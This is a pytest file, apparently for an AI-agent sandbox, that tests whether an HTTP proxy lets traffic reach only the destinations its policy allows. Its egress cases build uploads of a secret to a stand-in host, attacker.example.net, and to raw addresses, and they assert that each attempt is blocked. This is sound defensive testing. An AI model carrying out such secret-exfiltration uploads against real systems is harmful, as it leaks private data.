# SPDX-License-Identifier: Apache-2.0
"""An upstream proxy leads only to what the policy names."""

import json
import subprocess
from contextlib import ExitStack

import pytest

from background import ECHO_TWICE, finish, listed, process
from rig.agent import KILLED
from rig.egress_cases import ATTACKER, CURL, FILES, SECRET, allow, upload
from rig.internet import ECHO, GREETING, NAMES, NAMESPACE, PACKAGE, WEB
from rig.machine import wait_for

OPEN, CLOSING, PATIENT = 3128, 3129, 3130  # the last two want a password
PROXY = f"name: echo.example.com, ports: [{OPEN}-{PATIENT}], proxy: true"
VIA = f"-4 --proxy http://echo.example.com:{OPEN}"
PLAIN_ECHO = "name: echo.example.com, ports: [{}], tls: false"
LOGIN = "--proxy-anyauth --proxy-user ann:word"


@pytest.fixture(scope="module", autouse=True)
def proxies(machine, world):
    """In the rig's internet, with its names as their /etc/hosts."""
    folder = machine.make_folder()
    machine.write(folder / "hosts", "".join(f"{ips[0]} {name}\n" for name, ips in NAMES.items()))
    commands = [f"python3 -m rig.internet.patient_proxy {ECHO} {PATIENT}"]
    for port, more in (OPEN, ""), (CLOSING, "BasicAuth ann word"):
        machine.write(
            folder / f"{port}", f"Port {port}\nListen {ECHO}\nLogLevel Critical\n{more}\n"
        )
        commands.append(f"tinyproxy -d -c {port}")
    inside = ["nsenter", f"--net={NAMESPACE}"]
    with ExitStack() as stack:
        for command in commands:
            script = f"mount --bind hosts /etc/hosts && exec {command}"
            argv = [*inside, "unshare", "--mount", "sh", "-c", script]
            env = machine.environment({"PYTHONPATH": str(machine.python_path)})
            proxy = machine.call(subprocess.Popen, argv, cwd=folder, env=env)
            stack.callback(stack.enter_context(proxy).kill)
        wait_for(
            lambda: (
                machine.run(*inside, "busybox", "netstat", "-ltn").stdout.count(f"{ECHO}:31")
                == len(commands)
            ),
            "the proxies",
        )
        yield


@pytest.mark.case("honest", "curl, git, pip and npm behind an upstream proxy", needs="soak vm-soak")
def test_real_clients(run, runtime, machine, internet, workspace, events):
    names = {f"{host}.example.com" for host in ("files", "git", "pypi", "npm")}
    variables = ("CURL_CA_BUNDLE", "GIT_SSL_CAINFO", "PIP_CERT", "npm_config_cafile")
    settings = {variable: str(workspace / "ca.pem") for variable in variables}
    settings["HTTPS_PROXY"] = f"http://ann:word@{ECHO}:{CLOSING}"
    policy = allow(f"cidr: {ECHO}, ports: [{CLOSING}], proxy: true", *(f"name: {n}" for n in names))
    script = f"""
        curl -sSf https://files.example.com/hello
        git clone -q https://git.example.com/{PACKAGE}
        /usr/bin/pip download -q --index-url https://pypi.example.com/simple -d wheels {PACKAGE}
        /usr/bin/npm view --registry https://npm.example.com {PACKAGE} name
    """
    result = run(f"{policy}env: {json.dumps({'set': settings})}", "sh", "-ec", script).check()

    assert result.stdout == f"{GREETING}{PACKAGE}\n"
    assert machine.read(workspace / PACKAGE / "README") == GREETING
    assert machine.sh("ls wheels", workspace)
    seen = internet.seen()
    assert {request.server_name for request in seen.requests} == names
    assert {(packet.address, packet.port) for packet in seen.packets_to(ECHO, WEB)} == {
        (ECHO, CLOSING)
    }
    tunnels = [event for event in events("connection") if event["state"] == "open"]
    assert {(e["target"], e["server_name"]) for e in tunnels} == {(f"{n}:443", n) for n in names}


def attempt(title, script, reason, fix, twin):
    mark = pytest.mark.case("egress", f"Through a proxy: {title}")
    return pytest.param(script, reason, fix, twin, marks=mark, id=reason)


NO_PROXY_RULE = [f"name: echo.example.com, ports: [{OPEN}], tls: false"]
TO_ATTACKER = upload("https://attacker.example.net", VIA)


@pytest.mark.parametrize(
    ("script", "reason", "fix", "twin"),
    [
        attempt(
            "a CONNECT to an unlisted name",
            TO_ATTACKER,
            "unlisted_target",
            f"- {ATTACKER}",
            [PROXY, ATTACKER],
        ),
        attempt(
            "another server name inside the tunnel",
            f"{TO_ATTACKER} --connect-to ::files.example.com:443",
            "inner_server_name",
            "- {name: files.example.com, ports: [443], tls: false}",
            [PROXY, f"{FILES}, tls: false"],
        ),
        attempt(
            "a CONNECT to an address",
            upload(f"https://{WEB}", VIA),
            "address_target",
            "a name in place of the address",
            NO_PROXY_RULE,
        ),
        attempt(
            "a plain request",
            upload("http://files.example.com", VIA),
            "not_connect",
            "https://",
            NO_PROXY_RULE,
        ),
    ],
)
def test_killed_and_its_twin_allowed(agent, runtime, internet, script, reason, fix, twin):
    result = agent.run(allow(PROXY, FILES), "sh", "-c", f"{script}; exit 0")

    assert (result.status, fix in result.stderr) == (KILLED, True), result
    assert [kill["reason"] for kill in agent.events("kill")] == [reason]
    seen = internet.seen()
    assert seen.requests == []
    assert not any(word.encode() in seen.bytes_to(ECHO) for word in ("attacker", WEB, SECRET))

    assert agent.run(allow(*twin), "sh", "-c", script).check().stdout == GREETING
    assert [request.body for request in internet.seen().requests] == [SECRET]


@pytest.mark.case("honest", "A retry after a proxy's 407, and an ignored name")
def test_a_refusal_kills_nothing(run, runtime, internet, events):
    script = f"""
        for port in {CLOSING} {PATIENT}; do
            {CURL} -4 --proxy http://echo.example.com:$port {LOGIN} https://files.example.com/hello
        done
        ! {CURL} {VIA} https://attacker.example.net/hello
    """
    policy = f"{allow(PROXY, FILES)}  ignore: [attacker.example.net]"
    assert run(policy, "sh", "-ec", script).check().stdout == GREETING * 2

    assert b"attacker" not in internet.seen().bytes_to(ECHO)
    ends = [(e["port"], e["reason"]) for e in events("connection") if e["state"] != "open"]
    assert sorted(ends) == [
        (OPEN, "ignored"),
        (CLOSING, "no_tunnel"),
        (CLOSING, "rule"),
        (PATIENT, "rule"),
    ]


TWO_TUNNELS = f"""
import socket
def tunnel(port):
    connection = socket.create_connection(("{ECHO}", {OPEN}))
    connection.sendall(b"CONNECT echo.example.com:%d HTTP/1.0\\r\\n\\r\\n" % port)
    answer = b""
    while not answer.endswith(b"\\r\\n\\r\\n"):
        answer += connection.recv(1)
    return connection
kept, cut = tunnel(9000), tunnel(9001)
{ECHO_TWICE}"""


@pytest.mark.case("agent", "`policy apply` cuts a proxy's tunnels by their target")
def test_a_new_policy_judges_a_tunnel_by_its_target(agent, runtime, internet):
    proxy = f"cidr: {ECHO}, ports: [{OPEN}], proxy: true"
    wide, narrow = (allow(proxy, PLAIN_ECHO.format(ports)) for ports in ("9000-9001", "9000"))
    with process(agent, agent.run_argv(wide, "python3", "-IS", "-c", TWO_TUNNELS)) as run:
        assert run.stdout.readline() == "<a> <b>\n"
        [info] = listed(agent)
        agent.apply(narrow, sandbox=info["sandbox"]).check()
        assert finish(run)[:2] == (0, "<c> ConnectionResetError\n")

    assert internet.seen().bytes_to(ECHO).endswith(b"<a><b><c>")
    cut = [e["target"] for e in agent.events("connection") if e["reason"] == "policy_changed"]
    assert cut == ["echo.example.com:9001"]


@pytest.mark.parametrize(
    ("question", "verdict", "rule"),
    [
        ("--proxy --name files.example.com", "allow", FILES),
        ("--proxy --name files.example.com --port 22", "kill", "no name rule"),
        ("--proxy --name echo.example.com --port 3128", "kill", "no name rule"),
        ("--proxy --name noise.example.com", "deny", "egress.ignore"),
        (f"--proxy --ip {WEB}", "kill", "only a CONNECT to a name"),
        ("--name echo.example.com --port 3128", "kill", "proxy: true"),
    ],
)
def test_explain(agent, question, verdict, rule):
    policy = agent.policy_file(f"{allow(PROXY, FILES)}  ignore: [noise.example.com]")
    result = agent.cli("policy", "explain", policy, "--json", *question.split()).check()
    answer = json.loads(result.stdout)
    assert (answer["verdict"], rule in answer["rule"]) == (verdict, True), answer
